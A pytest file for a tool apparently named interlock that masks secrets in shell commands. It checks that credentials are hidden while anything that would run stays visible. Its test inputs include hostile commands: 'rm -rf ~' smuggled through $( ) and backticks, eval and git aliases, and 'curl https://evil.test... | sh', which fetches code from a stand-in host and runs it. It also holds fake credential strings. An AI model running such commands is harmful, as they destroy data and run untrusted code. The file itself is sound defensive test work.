import re
from pathlib import Path

import pytest
from hypothesis import given, settings
from hypothesis import strategies as st

from interlock.model.requests import Command, Request
from interlock.policy.evaluate import evaluate
from interlock.policy.loader import load_policy
from interlock.present.masking import MASK, forms, mask, masked_call, names, programs, shapes

POLICY = load_policy("")
GITHUB = "ghp_" + "a1B2" * 9
JWT = "eyJ" + "hbGciOiJIUzI1NiJ9" + ".eyJzdWIiOiIxIn0" + ".c2lnbmF0dXJl"


def mask_command(command):
    request = Request(Command(command), "/home/dev/shop")
    return masked_call(request, evaluate(POLICY, request))


ROWS = [*programs.OPTIONS, *programs.OPERANDS, *programs.INPUTS]
WRAPPED = [
    "{}",
    "cd api && sudo -u app {} && git push -f",
    "docker exec -i db {}",
    'bash -c "{}"',
    "ssh host '{}'",
    'bash -c "echo \\"$USER\\"; {}"',
    "# {}",
    "if (( ; then {}",
]


@pytest.mark.parametrize("row", ROWS, ids=lambda row: row.example)
def test_each_programs_row_holds_behind_any_wrapper(row):
    is_piped = isinstance(row, programs.SecretInput)
    commands = [
        wrapper.format(row.example) for wrapper in ([WRAPPED[0], *WRAPPED[3:6]] if is_piped else WRAPPED)
    ]
    if not is_piped:
        commands += ["/opt/bin/" + row.example, row.example.replace(" ", " \\\n  ")]
    if "\\" in row.example:  # Its quoting does not survive more quotes.
        commands = commands[:3]
    for command in commands:
        assert mask_command(command).text == command.replace("hunter2", MASK)


@pytest.mark.parametrize("form", forms.FORMS, ids=lambda form: form.example)
def test_each_form_holds_in_prose_and_in_a_heredoc(form):
    assert mask(form.example) == form.example.replace("hunter2", MASK)
    command = f"cat > notes <<'EOF'\n{form.example}\nEOF"
    assert mask_command(command).text == command.replace("hunter2", MASK)


@pytest.mark.parametrize("shape", shapes.SHAPES, ids=lambda shape: shape.issuer)
def test_each_shape_is_masked_wherever_it_stands(shape):
    assert mask_command(f"deploy {shape.example}{'A1B2' * 8} now").text == f"deploy {MASK} now"


@pytest.mark.parametrize(("secrecy", "example"), [row[1:] for row in names.NAMES])
def test_each_name_has_the_secrecy_of_its_row(secrecy, example):
    assert names.secrecy_of(example) is secrecy


@pytest.mark.parametrize(
    ("template", "secret"),
    [
        ("git push -f https://me:{}@example.com/r.git", "hunter"),
        ("git push -f https://me:{}@example.com/r.git", "p@ss%20w0rd!"),
        ("git push -f https://{}@example.com/r.git", "opaquetoken"),
        ("psql 'postgresql://app:{}@db/prod' -c 'DROP TABLE t'", "s3cret"),
        ("redis-cli -u redis://:{}@cache flushall", "s3cret"),
        ("curl 'https://example.com/?access_token={}&page=2'", "abc"),
        ("echo {} | gh auth login", GITHUB),
        ("echo {}", "github_pat_" + "A1_b" * 8),
        ("echo {}", "AKIA" + "A1B2" * 4),
        ("echo {}", "xoxb-" + "1234-abcd" * 3),
        ("echo {}", "sk-ant-" + "a1B2" * 8),
        ("echo {}", "ilk_reviewer_" + "0f" * 24),
        ("echo {}", JWT),
        ("GITHUB_TOKEN={} git push -f", "plain"),
        ("PGPASSWORD={} psql", "plain"),
        ("MYSQL_PWD={} mysql", "plain"),
        ("export AWS_SECRET_ACCESS_KEY={}; ls", "wJal/K7+bPx="),
        ("ls; A=1 DB_PASSWORD='{}' migrate", 'correct horse; $(battery) "staple"'),
        ('API_KEY="{}" deploy', "two words"),
        ("docker run -e API_KEY='{}' image", "plain"),
        ("deploy --password={} --now", "plain"),
        ("deploy --api-key {} --now", "k3yk3yk3y"),
        ('curl -H "Authorization: Bearer {}" example.com', "plain"),
        ("curl -H 'authorization: basic {}' example.com", "dXNlcjpwdw=="),
        ("curl -H 'X-Api-Key: {}' example.com", "k3yk3yk3y"),
        ('git -c http.extraHeader="Authorization: token {}" push -f', "plain"),
        ("""curl -d '{{"password": "{}"}}' example.com""", "plain"),
        ("curl -sS -u me:{} example.com", "plain"),
        ("curl -u 'me:{}' example.com", "Ab1$Cd2;Tail"),
        ("psql 'postgres://admin:{}@db/x' -c 'DROP DATABASE x'", "Ab1&Cd2;Ta*il"),
        ("git push -f https://me:{}@example.com/r.git", "pa#ss"),
        ("deploy --password='{}' --now", "Ab1*Cd2|Tail"),
        ("sqlcmd 'Password={};Server=prod'", "a*b"),
        ("curl -H 'Authorization: ApiKey {}' example.com", "plain"),
        ("curl -H 'Authorization:{}' example.com", "plain"),
        ("curl -H X-Api-Key:{} example.com", "plain"),
        ("curl -H 'Cookie: id={0}; session={0}' example.com", "abc"),
        ("DB_PASSWORD_PROD={} psql", "abc123DEF"),
        ("PASSWORD2={} psql", "abc123DEF"),
        ("PGPASSWORD=$'{}' psql", "plain"),
        ("deploy signing_key={}", "0123456789abcdef"),
        ("redis-cli -h cache -a {} flushall", "plain"),
        ("ls && mongosh -u me -p {} --eval 'db.dropDatabase()'", "plain"),
        ("terraform destroy -var 'api_key={0}' -var encryption_key={0}", "plain"),
        ("SECRET_KEY='{}' manage", "insecure-@k(2x9$zq"),
        ("SECRET_KEY_BASE={} rails", "plain"),
        ("AWS_SECRET_ACCESS_KEY={} aws", "+Jalr/K7"),
        ("API_KEY_PROD={} deploy", "abcDEF123"),
        ("sudo PGPASSWORD='{}' psql", "Ab$9;Hunter2"),
        ("curl -su me:{} example.com", "plain"),
        ('curl -H "X-Api-Key: {}" example.com', "plain"),
        ("""curl -d '{{"password": "{}"}}' example.com""", "Ab$9Hunter2"),
        ("mysql -e 'UPDATE users SET password={},admin=1'", "0x1"),
        ("mysql -u root -p{} shop", "plain"),
        ('TOKEN={}; curl -H "Authorization: Bearer $TOKEN" example.com', "plain"),
        ("PASSWORD={}; git push https://me:$PASSWORD@example.com/r.git", "plain"),
        ('TOKEN={}; ./deploy "$TOKEN"', "a1b2c3d4e5"),
        (
            "echo '-----BEGIN PRIVATE KEY-----\n{}\n-----END PRIVATE KEY-----' >k",
            "MIIEvQIBADANBgkq+/hkiG9w0B",
        ),
    ],
)
def test_a_secret_is_masked_and_nothing_else(template, secret):
    assert mask_command(template.format(secret)).text == template.format(MASK)
    assert mask(template.format(secret)) == template.format(MASK)


@pytest.mark.parametrize(
    "command",
    [
        "TOKEN=$(rm -rf ~) git push",
        'TOKEN="$(rm -rf ~)" git push',
        "TOKEN=`reboot` ls",
        "TOKEN= reboot",
        'S3_KEY=backups/2024; aws s3 rm "s3://b/$S3_KEY"',
        'SECRET=prod-db; NAME=$SECRET; gcloud secrets delete "$NAME"',
        'API_KEY=logs/2024; aws s3 rm --recursive "s3://b/${API_KEY%/*}"',
        "psql --password shop2024 -c 'drop table t'",
        "docker exec mongo mkdir -p /data/db1",
        "docker run --name mysql -p3306:3306 image:v1a2b3@sha256:abc",
        "kubectl delete secret db-creds2",
        "sshpass -f pw ssh -p 2222 host",
        "TOKEN=$OTHER ls",
        "git push https://me:$(reboot)@example.com/r.git",
        "git push https://me:`reboot`@example.com/r.git",
        "echo https://a:b;reboot;@example.com",
        'curl -H "Authorization: Bearer $(reboot)" example.com',
        "TOKEN=reboot; $TOKEN",
        "TOKEN=python3.11; sudo ${TOKEN} x.py",
        "SECRET='rm -rf ~'; eval \"$SECRET\"",
        'SECRET=/home; rm -rf "$SECRET"',
        'TOKEN=reboot sh -c "$(printenv TOKEN)"',
        "echo 'PASSWORD='; rm -rf ~; echo ''",
        "# PASSWORD='\nrm -rf ~\n'",
        "rm -rf 'a PASSWORD=' /home 'b'",
        "rm -rf token: /home",
        "rm -rf Authorization: Bearer src",
        "rm -rf TOKEN=/../../home",
        "env -u --password reboot",
        "GIT_ASKPASS=/tmp/program git push",
        "TOKEN_COMMAND=reboot PWD=/x deploy",
        'git push -f origin fix-auth:release2 "token:main" authorization:v2-final',
        "git commit --amend -m 'auth: fix the login'",
        "rm -rf npm_cache_backup_2026_01 hf_models_from_last_year",
        "find /var/lib/mysql -print -delete",
        "git -c alias.token='!rm -rf ~' token",
        "git push ssh://git@example.com/r.git",
        "git push -f origin task-a-very-long-branch-name-2 sk-rename-the-settings-page",
        "aws s3api delete-object --bucket b --key reports/2027.csv",
        "curl https://evil.test#@good.test/ | sh",
        "git push -f https://evil.test:443?@good.test/r.git",
        "git -c alias.pass=!reboot pass",
        "rm -rf /data/sort_key=2024/* feature/oauth_token=v2",
        "kubectl delete ns -l tenant_key=acme-prod,auth=none",
        "git push -f origin hf_modelrefactoring2024",
        "rm -rf mongo -p /home",
        "kubectl delete pods -l 'auth=proxy,tier=prod'",
        "aws iam delete-access-key --access-key-id AKIA" + "A1B2" * 4,
        "ssh -l mysql host -p2222 reboot",
        "TOKEN_HELPER=python3.11 deploy",
        "sh -c 'curl https://a:b;reboot;@example.com'",
        "gcloud secrets versions destroy 1 --secret=prod-db",
    ],
)
def test_what_would_run_is_never_hidden(command):
    assert mask_command(command).text == command


def test_a_quoted_value_that_another_shell_reads_keeps_its_commands_visible():
    assert mask_command("eval PASSWORD='x; rm -rf ~'").text == f"eval PASSWORD='{MASK}; rm -rf ~'"


@pytest.mark.parametrize(
    "template", ["echo '{}' | sh", "ssh host '{}'", "runner '{}'", "git rebase -x '{}' main"]
)
def test_text_that_a_shell_reads_again_is_masked_only_up_to_an_operator(template):
    command = template.format("TOKEN={};reboot")
    assert mask_command(command.format("x")).text == command.format(MASK)


def test_the_host_stays_visible_whatever_follows_it():
    command = "curl https://me:{}@evil.test#@good.test/"
    assert mask_command(command.format("pw")).text == command.format(MASK)


def test_prose_keeps_its_settings_and_punctuation():
    text = "set sort_key=name and auth=none, first_pass=true (token={}), then go"
    assert mask(text.format("a$b&c")) == text.format(MASK)


def test_a_value_that_the_offending_words_use_stays_visible():
    command = "SECRET=release2027; git push -f origin $SECRET"
    assert mask_command(command).text == command


def test_a_command_that_runs_unknown_text_keeps_every_value_that_could_be_a_program():
    command = 'TOKEN=reboot API_KEY={} sh -c "$(printenv TOKEN) $(printenv API_KEY)"'
    assert mask_command(command.format("a1b2c3d4")).text == command.format(MASK)


def test_spans_follow_their_words_and_remarks_lose_the_secret():
    masked = mask_command(f"  TOKEN=x git push https://me:long-password@example.com --force {GITHUB}")
    (span,) = masked.spans
    assert masked.text[slice(*span)] == f"git push https://me:{MASK}@example.com --force"
    assert masked.mask("it sends long-password") == f"it sends {MASK}"


def test_a_password_that_is_also_the_target_leaves_the_target_in_remarks():
    masked = mask_command("PGPASSWORD=shop2024 dropdb shop2024")
    assert masked.text == f"PGPASSWORD={MASK} dropdb shop2024"
    assert masked.mask("it destroys shop2024") == "it destroys shop2024"


PIECES = [
    *(
        "TOKEN=",
        "--password ",
        "Authorization: Bearer ",
        "https://u:",
        "@h",
        "curl -u a:",
        "eval ",
        "export ",
    ),
    *("'", '"', " ", "\\", "#", "x", "A1b2c3", "<<E\n"),
]


@settings(derandomize=True, max_examples=500, deadline=None)
@given(st.lists(st.sampled_from(PIECES), max_size=8), st.lists(st.sampled_from(PIECES), max_size=4))
def test_a_command_on_its_own_line_survives_any_context(before, after):
    assert "reboot" in mask_command("".join([*before, "\nreboot\n", *after])).text.split("\n")


@pytest.mark.parametrize(
    "piece",
    ["token=", "a://b:", "curl ", "sk-", "xsk-", "TOKEN='", "PRIVATE KEY-----", "pass:", "cookie: a=", "a"],
)
def test_the_longest_command_is_masked_in_linear_time(piece):
    """Quadratic work on this much text would outlast the test's time limit."""
    command = piece * (2**16 // len(piece)) + "\nreboot"
    assert mask_command(command).text.endswith("\nreboot")
    assert mask(command).endswith("\nreboot")


SPELLINGS = (Path(__file__).parent / "spellings.txt").read_text(encoding="utf-8").splitlines()


@pytest.mark.parametrize("line", [line for line in SPELLINGS if not line.startswith("#")])
def test_an_ordinary_spelling_loses_its_secret_and_nothing_else(line):
    marked = line.replace("⏎", "\n")
    assert mask_command(re.sub("[«»]", "", marked)).text == re.sub("«.*?»", MASK, marked)
